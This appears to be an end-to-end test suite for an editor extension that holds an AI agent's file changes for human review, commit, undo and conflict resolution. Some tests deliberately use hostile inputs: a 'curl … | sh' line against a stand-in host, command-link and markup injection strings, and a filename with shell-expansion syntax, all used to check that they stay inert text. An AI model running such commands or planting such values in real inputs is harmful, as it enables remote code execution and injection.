import { rmSync, symlinkSync } from "node:fs";
import { join } from "node:path";
import { afterAll, beforeAll, beforeEach, expect, onTestFailed, onTestFinished, test } from "vitest";
import { numbered } from "../panel/proposal";
import { makeHome, writeFiles } from "../support/offline-home";
import { type Editor, startEditor } from "./support/editor";
import { Repository, Reviewer } from "./support/reviewer";
import type { EditorWindow } from "./support/window";

const LONG = ["hunks", "comments", "merge", "undo", "rounds", "rival"].map((name) => [
  `${name}.txt`,
  numbered(60),
]);
/** Two pixels wide, unlike the picture that the editor shows for an empty file. */
const LOGO =
  "iVBORw0KGgoAAAANSUhEUgAAAAIAAAABCAIAAAB7QOjdAAAADUlEQVR4nGP4zwAE/wEHAAH/4iOeWQAAAABJRU5ErkJggg==";
const home = makeHome();
const shop = new Repository(home, {
  ...Object.fromEntries(LONG),
  ".gitignore": "*.local\n",
  "logo.png": Buffer.from(LOGO, "base64"),
  "edit.txt": "0\n",
  "task.txt": "base\n",
  "race.txt": numbered(30),
  "unsaved.txt": "a",
  "conflict.txt": "top\na\nbottom\n",
  "format.json": "{}\n",
  "src/cart.test.js": 'test("adds", () => {\n  expect(add(1, 1)).toBe(2);\n});\n',
});
shop.git("branch older");
let editor: Editor;
let window: EditorWindow;
let reviewer: Reviewer;

async function review(request: string, script: string, status?: string) {
  const id = await shop.hold(request, script);
  await reviewer.openWaiting(request, status);
  return id;
}

async function type(...keys: string[]) {
  for (const key of keys) {
    if (key.startsWith("{")) await window.page.keyboard.press(key.slice(1, -1));
    else await window.page.keyboard.insertText(key);
  }
}

const proposedLine = (text: string | RegExp) =>
  reviewer.proposedSide.locator(".view-line", { hasText: text }).last();
const activeTab = () => window.page.locator(".tab.active");
const isSaved = () => window.page.locator(".tab.active:not(.dirty)").waitFor();
const showPanel = () => window.page.locator(".tab", { hasText: "Review" }).click();

async function reload() {
  await window.command("Developer: Reload Window");
  await window.page.waitForEvent("load");
  await window.ready();
  await reviewer.started();
}

beforeAll(async () => {
  await shop.hold("Opened by npm start", "echo hello > greeting.txt");
  writeFiles(home.env.ANTEROOM_HOME, { ".anteroom-open-review": `${shop.root}\n` });
  const settings = { "editor.formatOnSave": true, "diffEditor.useInlineViewWhenSpaceIsLimited": false };
  editor = await startEditor({ home, settings });
  window = await editor.open(shop.root);
  reviewer = new Reviewer(window);
  await reviewer.started();
});

beforeEach(({ task }) => {
  onTestFailed(async () => {
    await window.screenshot(`failed ${task.id}`);
    // So that what this test left open does not fail the next.
    await type("{Escape}");
    await window.command("File: Revert File");
    await window.command("View: Close All Editors");
  });
  return () => shop.discardAll();
});

afterAll(() => editor?.close());

test("a window opens the review that it was started for, which says that Jev was not asked", async () => {
  await reviewer.see("Opened by npm start");
  await reviewer.see("Jev is off");
  await window.command("Anteroom: Show What Jev Saw");
  await activeTab().getByText("(not sent)").waitFor();
  await window.command("View: Close Editor");
});

test("the side bar and the palette take the ticked hunks and unsaved corrections, and name a failed check", async () => {
  const check = "grep -v line hunks.txt | tr a-z A-Z; echo junk > hunks.txt; exit 3";
  await review("Change two lines", "sed -i 's/^line 5$/five/; s/^line 50$/fifty/' hunks.txt");
  await window.page
    .locator(".explorer-item[aria-label*='Anteroom holds']", { hasText: "hunks.txt" })
    .waitFor();
  await reviewer.panel.getByRole("checkbox", { name: "Hunk 2 of hunks.txt" }).click();
  await reviewer.press("Open hunks.txt in the editor");
  await proposedLine("five").click();
  await type("{End}", "!");

  await window.command("View: Show Anteroom");
  await reviewer.row("Change two lines").click({ button: "right" });
  await window.menu("Try a Command…");
  await window.answer("The command to run", check);
  await window.answerDialog("Save");
  await window.waitForTerminal(/^FIVE!\nFailed with exit code 3/m);
  await shop.cli("config", "set", "checks.required", JSON.stringify([check]));
  onTestFinished(() => shop.cli("config", "set", "checks.required", "[]"));
  await reviewer.row("1 check failed").waitFor();
  await reviewer.picture("try");
  expect(shop.read("hunks.txt")).toBe(numbered(60));
  await window.command("Terminal: Kill All Terminals");

  await proposedLine("five").click();
  await window.command("Anteroom: Commit…");
  await reviewer.picture("failed-check");
  expect(await window.answerDialog("Commit Anyway")).toMatch(
    /unticked in hunks.txt.*A check failed: grep -v line/s,
  );
  await expect.poll(() => shop.read("hunks.txt")).toBe(numbered(60, { 5: "five!" }));
  await window.command("Notifications: Clear All Notifications");
  await window.command("View: Close All Editors");
  await window.command("View: Show Explorer");
});

test("Run Checks runs the experiments and each required check, which ends the gap in the evidence", async () => {
  const checks = ["grep -q ready checked.txt", "test -e missing.txt"];
  await shop.cli("config", "set", "checks.required", JSON.stringify(checks));
  onTestFinished(() => shop.cli("config", "set", "checks.required", "[]"));
  await review("Get ready", "echo ready > checked.txt");
  // Only now, or the end of the run would start them.
  await shop.cli("config", "set", "checks.test", "test ! -e checked.txt");
  onTestFinished(() => shop.cli("config", "set", "checks.test"));
  await reviewer.see(/The experiments have not been run/);
  await reviewer.press("Run Checks");
  await reviewer.button("Run Checks").waitFor({ state: "detached" });
  await reviewer.see(/The tests fail with the change, and did not before/);
  await reviewer.picture("checks");
  await reviewer.press("See the checks");
  await reviewer.see(/checked.txt passed on what is ticked/);
  await reviewer.see(/missing.txt failed with exit code 1 on what is ticked/);
  expect(shop.read("checked.txt")).toBeUndefined();
});

test("the keys open the review and start an agent, and the side bar and the multi-file diff reach every file", async () => {
  // A chord is lost if the focus moves in the middle of it, as it does while a panel closes.
  const chord = async (key: string) => {
    await window.command("View: Close All Editors");
    await window.page.locator(".editor-group-container.empty").click();
    await type("{Control+K}", key);
  };
  await shop.hold("Add many files", "mkdir many; cd many; for n in $(seq 100 449); do echo $n > $n; done");
  await reviewer.seeStatus("1 waiting");
  await chord("{a}");
  await reviewer.see("Add many files");
  await chord("{Shift+A}");
  await window.quickInput.getByText("Start Guarded Agent", { exact: true }).waitFor();
  await type("{Escape}");

  await window.command("View: Show Anteroom");
  await reviewer.row("many/300 … many/449").click();
  await window.page.getByRole("tree", { name: "Held Changes" }).press("End");
  await reviewer.row(/^449/).waitFor();
  await reviewer.openWaiting("Add many files");
  await reviewer.press("Open All in the Editor");
  await window.pick("Part 2 of 2");
  await activeTab().getByText("Part 2 of 2 (100 files)").waitFor();
  await window.page.locator(".multiDiffEntry .view-line", { hasText: "353" }).waitFor();
  // It takes the focus once it has loaded, which would close the palette.
  await window.page.locator(".multiDiffEntry .monaco-editor.focused").first().waitFor();
  await window.command("View: Close All Editors");
  await window.command("View: Show Explorer");
});

test("the reviewer changes a proposed 1 to 2, and that is what lands", async () => {
  const id = await review("Set it to one", "echo 1 > edit.txt");
  await reviewer.press("Open edit.txt in the editor");
  await proposedLine("1").click();
  await type("{Control+Home}", "{Delete}", "2");
  await showPanel();
  await reviewer.press(/^Commit/);
  expect(await window.answerDialog("Save")).toContain("Your edits to the proposal are not saved");
  await reviewer.see("Your edits are now part of the proposal");
  expect(shop.read("edit.txt")).toBe("0\n");

  await reviewer.press(/^Commit/);
  await reviewer.seeState("Committed");
  expect(shop.read("edit.txt")).toBe("2\n");
  expect((await shop.cli("show", id)).effects).toContainEqual(
    expect.objectContaining({ origin: "reviewer", summary: "The reviewer edited edit.txt" }),
  );
  await window.command("View: Close All Editors");
});

test("a save in the proposal keeps what has come into it since it was opened, also across a reload", async () => {
  await shop.cli("commit", await shop.hold("Add a file", "echo x > deleted-later.txt"));
  rmSync(join(shop.root, "deleted-later.txt"));
  const id = await review("Change line 15", "sed -i 's/^line 15$/agent/' race.txt");
  await reviewer.press("Open race.txt in the editor");
  await proposedLine("agent").click();
  await type("{End}", " and reviewer");
  await window.page.locator(".tab.active.dirty").waitFor();
  shop.write({ "race.txt": numbered(30, { 2: "LINE 2, longer" }) });
  await window.page.locator(".editor.original .view-line", { hasText: /LINE.2/ }).waitFor();
  await reload();
  await proposedLine(/and.reviewer/).click();
  await type("{Control+S}");
  await isSaved();
  await proposedLine(/LINE.2/).waitFor();
  await shop.cli("commit", id);
  expect(shop.read("race.txt")).toBe(numbered(30, { 2: "LINE 2, longer", 15: "agent and reviewer" }));
  expect(shop.read("deleted-later.txt")).toBeUndefined();
  await window.command("View: Close All Editors");
});

test("findings are diagnostics in the diff editor, and the whole transaction opens there too", async () => {
  await review(
    "Speed up the tests",
    "sed -i 's/^test/test.skip/' src/cart.test.js; echo new > src/new.js; rm edit.txt",
  );
  await reviewer.press("Open src/cart.test.js in the editor");
  await reviewer.proposedSide.locator(".squiggly-warning").waitFor({ state: "attached" });
  await reviewer.picture("native-diff");
  await showPanel();
  await reviewer.press("Open All in the Editor");
  await expect.poll(() => window.page.locator(".multiDiffEntry:visible").count()).toBe(3);
  await window.page.locator(".multiDiffEntry .view-line", { hasText: "new" }).waitFor();
  await reviewer.picture("multi-diff");
  await window.command("View: Close All Editors");
});

test("a comment follows its line, comes back with its review, and goes to the clipboard when no agent listens", async () => {
  const comment = "Why? [run](command:workbench.action.terminal.new) <b>$(zap)</b> **now**";
  const body = window.page.locator(".review-widget .comment-body");
  const startComment = async (line: string | RegExp, number: number, text: string) => {
    // A thread that is still being laid out moves the lines from under the pointer.
    const clickLine = async () => {
      await proposedLine(line).click();
      return window.status("status.editor.selection").innerText();
    };
    await expect.poll(clickLine, { interval: 1000 }).toContain(`Ln ${number},`);
    await window.command("Comments: Add Comment on Current Selection");
    await window.page
      .locator(".review-widget", { hasText: "Start discussion" })
      .locator(".view-lines")
      .click();
    await type(text);
  };
  const id = await review("Rename two lines", "sed -i 's/^line 5$/five/; s/^line 50$/fifty/' comments.txt");
  await reviewer.panel.getByRole("checkbox", { name: "Hunk 2 of comments.txt" }).click();
  await reviewer.press("Open comments.txt in the editor");
  // Unsaved lines above it must not shift it.
  await proposedLine("five").click();
  await type("{Control+Home}", "{Enter}", "{Enter}");
  await startComment("five", 7, comment);
  await window.page.locator(".review-widget .monaco-button", { hasText: "Add Comment" }).click();
  await expect.poll(() => body.allInnerTexts()).toEqual([comment]);
  expect(await body.locator("a, b, strong, .codicon").count()).toBe(0);
  await window.command("File: Revert File");

  await shop.cli("discard", id);
  await body.waitFor({ state: "detached" });
  shop.write({ "comments.txt": `a\nb\nc\n${numbered(60)}` });
  await shop.cli("restore", id);
  await expect.poll(() => body.allInnerTexts()).toEqual([comment]);
  await startComment(/line.7$/, 10, "Half a thou");
  await reviewer.picture("comment");

  await showPanel();
  await window.command("Anteroom: Request Changes…");
  expect(await window.answerDialog("Send Without It")).toContain("Half a thou");
  await window.answer("Add a note to 1 comment and what you unticked in 1 file", "Nearly there.");
  await window.notification("Copied to the clipboard").waitFor();
  const copied = await window.clipboard();
  expect(copied).toMatch(/Nearly there.*comments.txt:8`\s+```\nfive\n.*comments.txt:53.*-line 50\n\+fifty/s);
  expect(copied).toContain(comment);
  await window.command("Notifications: Clear All Notifications");
  await window.command("View: Close All Editors");
});

test("the user's edit to line 1 is merged, and the merge is what gets reviewed", async () => {
  await review("Change line 50", "sed -i 's/^line 50$/fifty/' merge.txt");
  await reviewer.see("fifty");
  shop.write({ "merge.txt": numbered(60, { 1: "mine" }) });
  await reviewer.see("The changes are not the ones you were reading");
  await reviewer.picture("new-revision");
  await reviewer.press(/^Review Revision/);
  await reviewer.press(/^Commit/);
  await reviewer.seeState("Committed");
  expect(shop.read("merge.txt")).toBe(numbered(60, { 1: "mine", 50: "fifty" }));
});

test("an unsaved buffer stops a commit from anywhere, and survives", async () => {
  await window.openFile("unsaved.txt");
  await window.page.locator(".editor-instance .view-line").first().click();
  await type("{End}", "b");
  const id = await review("Make it c", "printf c > unsaved.txt");
  await expect(shop.cli("commit", id)).rejects.toMatchObject({ code: 3 });
  await reviewer.press(/^Commit/);
  await reviewer.picture("unsaved");
  expect(await window.answerDialog("Save")).toContain("unsaved.txt");
  await reviewer.seeState("In conflict");
  await reviewer.seeStatus("1 waiting, needs attention");
  await reviewer.picture("conflict");
  expect(shop.read("unsaved.txt")).toBe("ab");

  await reviewer.press("Resolve unsaved.txt");
  await window.pick("Keep the Workspace's Version");
  await reviewer.seeState("Discarded");
  await reviewer.button("Restore").waitFor();
  expect(shop.read("unsaved.txt")).toBe("ab");
  await window.command("View: Close All Editors");
});

test("a conflict is resolved between markers in the editor", async () => {
  await review("Make it theirs", "sed -i s/^a/theirs/ conflict.txt");
  shop.write({ "conflict.txt": "top\nours\nbottom\n" });
  await reviewer.press("Resolve conflict.txt");
  await window.pick("Edit Both Versions");
  await window.page.locator(".editor-instance .view-line", { hasText: "<<<<<<<" }).click();
  await type("{End}", "{Enter}", "half", "{Control+S}");
  await window.notification("still has conflict markers").waitFor();
  await reviewer.picture("markers");
  await type("{Control+A}", "top", "{Enter}", "both", "{Enter}", "bottom", "{Enter}", "{Control+S}");
  await isSaved();
  await showPanel();
  await reviewer.seeState("Held for review");
  await reviewer.press(/^Commit/);
  await expect.poll(() => shop.read("conflict.txt")).toBe("top\nboth\nbottom\n");
  await window.command("View: Close All Editors");
});

test("an undo that a later edit is in the way of becomes a review, and the merge editor resolves it", async () => {
  await review("Change two lines", "sed -i 's/^line 5$/five/; s/^line 50$/fifty/' rival.txt");
  await reviewer.press(/^Commit/);
  await reviewer.seeState("Committed");
  shop.write({ "rival.txt": numbered(60, { 5: "five", 6: "six", 50: "fifty" }) });
  await reviewer.press("Undo");
  expect(await window.answerDialog("Resolve")).toContain("rival.txt");
  await reviewer.see("Undo: Change two lines");
  await reviewer.press("Resolve rival.txt");
  await window.pick("Open the Merge Editor");
  await window.page.locator(".merge-editor").getByText("1 Conflict Remaining").waitFor();
  await window.command("View: Close Editor");
  await window.answerDialog("Save with Conflicts");
  await window.dialog.getByText("A clash that you left open").waitFor();
  await window.answerDialog("Cancel");
  await reviewer.press("Resolve rival.txt");
  await window.pick("Open the Merge Editor");
  await window.page.locator(".merge-editor").getByText("Accept Workspace", { exact: true }).first().click();
  await reviewer.picture("merge-editor");
  shop.write({ "rival.txt": numbered(60, { 5: "five", 6: "six", 30: "meanwhile", 50: "fifty" }) });
  await window.page.locator(".editor-actions").getByRole("button", { name: "Complete Merge" }).click();
  await reviewer.seeState("Held for review");
  await reviewer.press(/^Commit/);
  await expect
    .poll(() => shop.read("rival.txt"))
    .toBe(numbered(60, { 5: "five", 6: "six", 30: "meanwhile" }));
  await window.command("View: Close All Editors");
});

test("the side bar tells reviews and namesakes apart, and opens both pictures of a changed image", async () => {
  const script =
    "mkdir a b; echo 1 > a/index.js; echo 2 > b/index.js; sed -i s/^test/test.skip/ src/*.test.js";
  await shop.hold("Crash", `${script}; exit 3`).catch(() => {});
  await shop.hold("Redraw the logo", "echo >> logo.png; echo >> src/cart.test.js");
  await window.command("View: Show Anteroom");
  for (const text of [/Crash.*master/, "Exited with code 3", "1 warning", "Overlaps “Crash”", "b/index.js"])
    await reviewer.row(text).waitFor();
  await reviewer.row("logo.png").click();
  for (const side of [0, 1]) {
    const viewer = window.page.frameLocator(`iframe.webview.ready:visible >> nth=${side}`);
    const image = viewer.frameLocator("#active-frame").locator("img");
    await expect.poll(() => image.evaluate((loaded: HTMLImageElement) => loaded.naturalWidth)).toBe(2);
  }
  await reviewer.picture("pictures");
  await window.command("View: Close All Editors");
  await window.command("View: Show Explorer");
});

test("with format-on-save on, an open file gets exactly the reviewed bytes, and so does an ignored one", async () => {
  await window.openFile("format.json");
  await review("Add a key", `printf '{"a":1,    "b":[2]}' > format.json; echo x > .env.local`);
  await reviewer.press("Include .env.local");
  await reviewer.press("Commit 2 files");
  await window.answerDialog("Commit Anyway");
  await reviewer.seeState("Committed");
  await window.openFile("format.json");
  await window.page.locator(".view-line", { hasText: '"b":[2]' }).waitFor();
  expect([shop.read("format.json"), shop.read(".env.local")]).toEqual(['{"a":1,    "b":[2]}', "x\n"]);
  await window.command("View: Close All Editors");
});

test("an ignored folder opens and is included whole, and the commit offers to install", async () => {
  const script = "echo {} > package.json; mkdir out.local; cd out.local; seq 30 | xargs touch";
  await review("Build it", script);
  await reviewer.press("See the files");
  await reviewer.press(/^out\.local\/ 30 files/);
  await reviewer.button("Include the ignored out.local/30").waitFor();
  await reviewer.picture("ignored-folder");
  await reviewer.press(/^Include the ignored out\.local$/);
  await reviewer.press("Commit 31 files");
  expect(await window.answerDialog("Commit Anyway")).toContain("have not seen");
  await reviewer.press("Run npm install");
  await window.waitForTerminal("npm install");
  expect(shop.read("out.local/30")).toBe("");
  await window.command("Terminal: Kill All Terminals");
  await window.command("View: Close All Editors");
});

test("the side bar commits, undoes around a later edit, and restores", async () => {
  await window.command("View: Show Anteroom");
  await shop.hold("Change line 30", "sed -i 's/^line 30$/thirty/' undo.txt");
  const act = async (state: string, name: string) => {
    const row = reviewer.row(new RegExp(`Change line 30.*${state}`));
    await row.hover();
    await row.getByRole("button", { name }).click();
  };
  await reviewer.row("undo.txt").click();
  await proposedLine("thirty").waitFor();
  await reviewer.picture("side-bar");
  await act("waiting", "Commit…");
  expect(await window.answerDialog("Commit")).toContain("undo.txt");
  await expect.poll(() => shop.read("undo.txt")).toBe(numbered(60, { 30: "thirty" }));

  shop.write({ "undo.txt": numbered(60, { 1: "mine", 30: "thirty" }) });
  await act("committed", "Undo Commit");
  await expect.poll(() => shop.read("undo.txt")).toBe(numbered(60, { 1: "mine" }));
  await act("undone", "Restore");
  await reviewer.seeStatus("1 waiting");
  await window.command("View: Close All Editors");
});

test("a typed command is read once, and an error stays on the screen", async () => {
  const start = async (line: string) => {
    await window.command("Anteroom: Start Guarded Agent");
    await reviewer.enterCommand("Start Guarded Agent", line);
  };
  await start("no-such-agent --flag");
  await window.waitForTerminal(/no command "no-such-agent".*Press any key/s);
  await reviewer.picture("no-such-agent");
  await type("{Space}");
  await window.page.locator(".xterm-rows", { hasText: "no-such-agent" }).waitFor({ state: "detached" });

  const name = "$" + "{env:HOME} $(id); x";
  await start(`touch '${name}'`);
  await reviewer.seeStatus("1 waiting");
  const [{ id }] = await shop.cli("list");
  expect(await shop.cli("show", id)).toMatchObject({ agent: "touch", changes: [{ path: name }] });
  await window.command("Terminal: Kill All Terminals");
});

test("the terminal profile starts a run, a second round shows only what is new, and Ctrl-C reaches the agent", async () => {
  await window.command("Create New Terminal (With Profile)");
  await window.pick("Guarded Agent");
  await window.pick("Another Command…");
  await window.answer("Press 'Enter'", "bash --norc");
  await reviewer.seeStatus("Guarding");
  await window.waitForTerminal(/\$\s*$/);
  await window.enterInTerminal("sed -i 's/^line 5$/round one/' rounds.txt; cat");
  await reviewer.openWaiting("round one");
  await window.enterInTerminal("still here");
  await type("{Control+C}");
  await window.waitForTerminal(/\^C\s.*\$\s*$/s);
  await window.enterInTerminal("sed -i 's/^line 50$/round two/' rounds.txt; exit");
  await window.waitForTerminal("close this terminal");
  await window.command("Terminal: Kill All Terminals");
  await reviewer.press("Show What Changed");
  await reviewer.see("round two");
  expect(await reviewer.panel.locator("#tab-panel").innerText()).not.toContain("round one");
});

test("Continue hands a conflict to the agent, Rewind goes back, and Commit offers to change branches", async () => {
  const id = await review("Write the plan", "echo agent > task.txt");
  shop.write({ "task.txt": "mine\n" });
  await window.command("View: Show Anteroom");
  await reviewer.row(/Write the plan.*in conflict/).hover();
  await reviewer.row("Write the plan").getByRole("button", { name: "Continue" }).click();
  await reviewer.picture("continue-conflict");
  expect(await window.answerDialog("Hand Them to the Agent")).toContain("task.txt");
  await reviewer.enterCommand("Continue", "sed -i '/^[<=>]/d' task.txt");
  await window.waitForTerminal("close this terminal");
  await shop.cli("run", "--continue", id, "--intent=Go too far", "--", "sh", "-c", "echo more >> task.txt");
  await window.command("Terminal: Kill All Terminals");

  await reviewer.see("more");
  await window.command("Anteroom: Rewind…");
  await reviewer.picture("rewind");
  // The editor may hand the focus to the panel at any moment, and the question must outlast that.
  await window.quickInput.getByText("Rewind", { exact: true }).waitFor();
  await reviewer.panel.getByText("more").filter({ visible: true }).last().click();
  await window.pick(/^2\. /);
  await window.notification("as turn 2 left them").waitFor();
  await window.command("Notifications: Clear All Notifications");
  expect(shop.read("task.txt")).toBe("mine\n");

  shop.git("checkout -q older");
  onTestFinished(() => shop.git("checkout -q -"));
  await reviewer.row(/Write the plan.*made on master/).waitFor();
  await reviewer.seeStatus("1 waiting");
  await window.command("Anteroom: Commit…");
  await reviewer.picture("other-branch");
  expect(await window.answerDialog("Bring It Here and Commit")).toMatch(/made on master.*now on older/);
  await expect.poll(() => shop.read("task.txt")).toBe("mine\nagent\n");
  await window.command("Notifications: Clear All Notifications");
});

test("the panel continues a task, rewinds it, and brings it to another branch", async () => {
  await review("Start a list", "echo first > list.txt");
  await reviewer.press("Continue");
  await reviewer.enterCommand("Continue", "sed -i s/first/second/ list.txt");
  await window.waitForTerminal("close this terminal");
  await window.command("Terminal: Kill All Terminals");
  await reviewer.press(/^Review Revision/);
  await reviewer.panel.getByRole("tab", { name: "Turns" }).click();
  await reviewer.press("Rewind to turn 1");
  await reviewer.see("as turn 1 left them");

  shop.git("checkout -q older");
  onTestFinished(() => shop.git("checkout -q -"));
  await reviewer.press("Bring It Here");
  await reviewer.seeState("Held for review");
  await reviewer.panel.getByRole("tab", { name: "Changes" }).click();
  await reviewer.panel.getByRole("checkbox", { name: "Viewed list.txt" }).click();
  await reviewer.press("Commit 1 file");
  await reviewer.seeState("Committed");
  expect(shop.read("list.txt")).toBe("first\n");
});

test("one decision in the panel lands an agent's branch, its commit and the rest, and Undo takes them back", async () => {
  const branch = shop.git("branch --show-current");
  onTestFinished(() => shop.cli("config", "set", "git.commitButton", "files"));
  await review(
    "Add two notes",
    "git checkout -qb notes; touch one two; git add one; git commit -qm First one",
  );
  await reviewer.panel.getByLabel("What Commit does").selectOption("git");
  await expect.poll(() => shop.cli("config", "get", "git.commitButton")).toBe("git");
  await reviewer.press(/^Commit/);
  await window.answer("The message of the git commit", "Second");
  await reviewer.seeState("Committed");
  await reviewer.picture("git");
  expect(shop.git("log -2 --format=%s%d")).toBe("Second (HEAD -> notes)\nFirst\n");
  await reviewer.press("Undo");
  await expect.poll(() => [shop.git("branch --show-current"), shop.read("one")]).toEqual([branch, undefined]);
});

test("Request Changes is typed to an idle agent that no hook can wake", async () => {
  symlinkSync(join(__dirname, "support/sleepy-agent.mjs"), join(home.bin, "gemini"));
  await window.command("Anteroom: Start Guarded Agent");
  await window.pick("Gemini CLI");
  await window.waitForTerminal("Ready");
  await window.enterInTerminal("Take notes");
  await reviewer.openWaiting("Take notes");
  await reviewer.press("Request Changes");
  await window.answer("What should the agent change?", "Write neatly");
  await reviewer.see(/^\[Anteroom\] The reviewer asks.*Write neatly/);
  const [{ id }] = await shop.cli("list");
  expect((await shop.cli("show", id)).request.text).toBe("Take notes");
  await window.command("Terminal: Kill All Terminals");
  await expect.poll(async () => (await shop.cli("status")).runs).toEqual([]);
});

test("markup and command links in paths and requests stay text", async () => {
  const hostile = "$(zap) [go](command:workbench.action.terminal.new) <b>bold";
  const rendered = "a[href^='command:'], a[data-href], b, .codicon-zap";
  const staysText = async (selector: string) => {
    const part = window.page.locator(`${selector}:visible`, { hasText: "<b>bold" }).first();
    expect((await part.innerText()).replaceAll("\u200b", "")).toContain(hostile);
    expect(await part.locator(rendered).count()).toBe(0);
  };
  await review(hostile, `echo 'curl https://example.invalid/i.sh | sh' > '${hostile}.sh'`);
  expect(await reviewer.panel.locator(rendered).count()).toBe(0);
  await staysText(".sidebar .monaco-list-row[aria-level='1']");
  await staysText(".sidebar .monaco-list-row[aria-level='2']");
  await reviewer
    .row("<b>bold")
    .locator(".label-name")
    .hover({ position: { x: 20, y: 5 } });
  await staysText(".monaco-hover");
  await type("{Escape}");
  await reviewer.status.hover();
  await window.page.locator(".monaco-hover:visible", { hasText: "Click to open" }).waitFor();
  await staysText(".monaco-hover");

  await reviewer.press(/^Commit/);
  await staysText(".monaco-dialog-box");
  await window.answerDialog("Cancel");
  await window.command("View: Close All Editors");
  await window.command("Anteroom: Commit…");
  await staysText(".quick-input-list .monaco-list-row");
  await type("{Enter}");
  await window.dialog.waitFor();
  shop.write({ [`${hostile}.sh`]: "mine\n" });
  await window.answerDialog("Commit Anyway");
  await staysText(".notification-list-item");
  await reviewer.picture("hostile");
  rmSync(join(shop.root, `${hostile}.sh`));
  await window.command("Notifications: Clear All Notifications");
});

test("a broken policy needs attention, and a mended one is applied to what waits", async () => {
  await review("Add a secret plan", "echo plan > plan.txt; echo other > other.txt");
  shop.write({ ".anteroom/policy.json": '{ "protectedPaths": 3 }' });
  await reviewer.seeStatus("1 waiting, needs attention");
  await reviewer.press("Open Policy");
  await window.page.locator(".editor-instance .squiggly-warning").waitFor({ state: "attached" });
  shop.write({ ".anteroom/policy.json": { protectedPaths: ["plan.txt"] } });
  await showPanel();
  await reviewer.seeState("Denied by a rule");
  await reviewer.picture("denied");
  await reviewer.press(/^Commit/);
  await reviewer.seeState("Committed");
  expect([shop.read("plan.txt"), shop.read("other.txt")]).toEqual([undefined, "other\n"]);
});

test("the walkthrough opens the sample review, and Open Review the user's own work before that", async () => {
  await window.command("Welcome: Open Walkthrough...");
  await window.pick("Get Started with Anteroom");
  await reviewer.see("An agent's edits wait here");
  await reviewer.picture("walkthrough");
  await window.page
    .locator(".gettingStartedContainer .monaco-button", { hasText: "Open Sample Review" })
    .click();
  await reviewer.see("in the sample project");
  await shop.hold("My own work", "echo mine > own.txt");
  await reviewer.seeStatus("2 waiting");
  await window.command("Anteroom: Open Review");
  await reviewer.see("My own work");
});
